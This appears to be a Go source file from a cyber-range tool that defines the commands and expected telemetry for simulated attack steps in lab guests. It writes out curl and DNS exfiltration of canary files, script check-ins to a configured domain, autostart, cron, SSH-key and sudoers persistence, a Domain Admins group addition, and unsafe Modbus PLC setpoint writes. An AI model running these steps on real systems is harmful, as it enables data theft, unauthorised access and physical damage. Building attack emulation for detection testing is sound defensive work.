package quick

import (
	"cmp"
	"crypto/sha256"
	"errors"
	"fmt"
	"slices"

	"labctl.invalid/labctl.git/internal/catalog"
)

// footprints holds what each shipped step starts, touches and calls in a real
// guest. An audit with --live shows where the two have drifted apart.
var footprints = map[string]func(*shell) error{
	"logon":        runs("hostname"),
	"move":         runs("hostname"),
	"discover":     runs("getent group domain admins", "id -u", "ip neigh", "uname -a"),
	"check_health": runs("uptime", "df -h /"),
	"work": func(sh *shell) error {
		sh.note()
		return runs("wc -l notes.txt", "ls")(sh)
	},
	"backup": func(sh *shell) error {
		sh.note()
		sh.touch(sh.run("tar --numeric-owner -czf "+sh.home("backup.tgz")+" notes.txt"), "write", sh.home("backup.tgz"))
		return nil
	},
	"browse": func(sh *shell) error { return sh.curl("http://" + sh.step.Domain + "/") },
	"send_notes": func(sh *shell) error {
		sh.note()
		sh.run("tail -c 12 notes.txt", "basenc --base16")
		return sh.curl(fmt.Sprintf("http://%s/?q=%.12X", sh.step.Domain, sha256.Sum256([]byte(sh.user))))
	},

	"run_script": func(sh *shell) error {
		script := sh.home("Downloads/" + sh.step.File + ".sh")
		sh.run("mkdir -p Downloads")
		sh.touch(sh.bash, "write", script)
		sh.files[catalog.OnHost(sh.host.Name, script)] = file{owner: sh.user, calls: sh.step.Domain}
		_ = sh.script("sh ", script) // without -e, the script outlives its call
		return nil
	},
	"rerun_script": func(sh *shell) error { return sh.script("sh -e ", sh.home("Downloads/"+sh.step.File+".sh")) },

	"read": func(sh *shell) error {
		sh.touch(sh.run("cat "+sh.canary()), "read", sh.canary())
		return nil
	},
	"stage": func(sh *shell) error {
		archive := "/tmp/" + sh.step.File + ".tgz"
		tar := sh.run("tar --numeric-owner -czf " + archive + " " + sh.canary())
		sh.touch(tar, "write", archive)
		sh.touch(tar, "read", sh.canary())
		return nil
	},
	"exfiltrate": func(sh *shell) error {
		sh.touch(sh.run(fmt.Sprintf("curl -fsS --max-time 15 --upload-file %s http://%s/upload", sh.canary(), sh.step.Domain)), "read", sh.canary())
		return sh.call(sh.step.Domain)
	},
	"exfiltrate_dns": func(sh *shell) error {
		name := fmt.Sprintf("%.16x.%s", sha256.Sum256([]byte(sh.step.File)), sh.step.Domain)
		sh.touch(sh.run("od -An -tx1 -N16 "+sh.canary()), "read", sh.canary())
		sh.run("getent hosts " + name)
		return sh.lookUp(name)
	},

	"persist": func(sh *shell) error {
		sh.run("mkdir -p .config/autostart")
		sh.touch(sh.bash, "write", sh.home(".config/autostart/"+sh.step.File+".desktop"))
		return nil
	},
	"add_key": func(sh *shell) error {
		sh.run("mkdir -p -m 700 .ssh", "/bin/echo # "+sh.step.File)
		sh.touch(sh.bash, "write", sh.home(".ssh/authorized_keys"))
		return nil
	},
	"schedule_job": writesAsRoot("/etc/cron.d/"),
	"grant_sudo":   writesAsRoot("/etc/sudoers.d/"),

	"fail_logon": func(sh *shell) error {
		dc, err := sh.controller(sh.host)
		sh.run(fmt.Sprintf("smbclient --use-kerberos=off --user=%s --command=exit //%s/netlogon", sh.step.Account, sh.directory()))
		if err == nil {
			sh.hear(dc, "auth", "domain_logon", event{"user.name": sh.step.Account, "event.outcome": "failure"})
		}
		return err
	},
	"join_group": func(sh *shell) error {
		dc, err := sh.controller(sh.host)
		sh.run(fmt.Sprintf("net rpc group addmem Domain Admins %s --use-kerberos=required --no-pass --server=%s", sh.step.Account, sh.directory()))
		if err == nil && !slices.Contains(sh.admins, sh.step.Account) {
			sh.admins = append(sh.admins, sh.step.Account)
			sh.hear(dc, "directory", "group_add", event{"group.name": "Domain Admins", "user.target.name": sh.step.Account})
		}
		return err
	},

	"read_plc":   func(sh *shell) error { return sh.modbus("read", "") },
	"set_plc":    writeSetpoint,
	"adjust_plc": writeSetpoint,
}

func runs(lines ...string) func(*shell) error {
	return func(sh *shell) error {
		sh.run(lines...)
		return nil
	}
}

func writesAsRoot(folder string) func(*shell) error {
	return func(sh *shell) error {
		name := folder + sh.step.File
		sh.touch(sh.spawn(sh.run("sudo -n tee "+name), "tee "+name), "write", name)
		return nil
	}
}

func (sh *shell) note() {
	sh.touch(sh.bash, "write", sh.home("notes.txt"))
	sh.run("date")
}

func (sh *shell) curl(url string) error {
	sh.run("curl -fsS --max-time 15 " + url)
	return sh.call(sh.step.Domain)
}

func (sh *shell) script(interpreter, name string) (err error) {
	script := sh.run(interpreter + name)
	dropped, found := sh.files[catalog.OnHost(sh.host.Name, name)]
	if !found {
		return errors.New("cannot open " + name)
	}
	if dropped.calls != "" {
		sh.spawn(script, "curl -fsS --max-time 5 http://"+dropped.calls+"/checkin")
		err = sh.call(dropped.calls)
	}
	sh.spawn(script, "id -u")
	sh.spawn(script, "hostname")
	return err
}

func (sh *shell) directory() string {
	return sh.spec.HostsThat(catalog.ServesDirectory)[0].Name + "." + sh.spec.Domain.Name
}

func (sh *shell) modbus(verb, value string) error {
	plc := sh.spec.Host(sh.step.Host)
	address, open := sh.spec.Route(sh.host, plc, modbusPort)
	sh.run(fmt.Sprintf("/usr/local/bin/labctl-guest modbus %s %s 0%s", verb, address, value))
	if heard, _ := sh.resolves(sh.host, ""); heard && !open {
		sh.hear(sh.router(), "network", "flow_denied", event{"destination.ip": address.String(), "destination.port": number(modbusPort), "event.outcome": "failure"})
	}
	return sh.reach(sh.host, plc, modbusPort)
}

func writeSetpoint(sh *shell) error {
	value, plc := cmp.Or(sh.step.Value, sh.step.Entry().DefaultValue), sh.spec.Host(sh.step.Host)
	if err := sh.modbus("write", fmt.Sprint(" ", value)); err != nil {
		return err
	}
	sh.hear(plc, "modbus", "modbus_write", event{
		"modbus.point": "setpoint", "modbus.value": number(value), "modbus.unsafe": unsafe(value),
		"plant.tag": "setpoint", "plant.value": number(value), "plant.unit": "%",
	})
	if unsafe(value) && !unsafe(sh.setpoint) {
		sh.report(plc, "plant", "unsafe", event{
			"plant.level": number(value), "plant.setpoint": number(value), "plant.tag": "level", "plant.value": number(value), "plant.unit": "%",
		})
	}
	sh.setpoint = value
	return nil
}
